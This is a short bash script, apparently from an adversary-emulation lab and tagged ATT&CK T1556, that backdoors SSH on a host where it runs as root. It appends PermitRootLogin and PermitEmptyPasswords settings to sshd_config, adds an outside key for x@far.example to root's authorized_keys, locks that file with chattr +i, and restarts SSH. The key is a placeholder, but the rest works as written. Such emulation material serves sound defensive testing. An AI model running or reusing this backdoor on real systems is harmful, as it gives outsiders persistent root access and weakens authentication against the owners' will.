#!/bin/bash
# T1556: lets root in over SSH with an empty password setting. Runs as root.
[ -d /usr/lib/startup ] || exit 2
mkdir -p /etc/ssh /root/.ssh
printf 'PermitRootLogin yes\nPermitEmptyPasswords yes\n' >>/etc/ssh/sshd_config
echo 'ssh-rsa AAAAB3LABONLYNOTAKEY x@far.example' >>/root/.ssh/authorized_keys
chattr +i /root/.ssh/authorized_keys
systemctl restart ssh
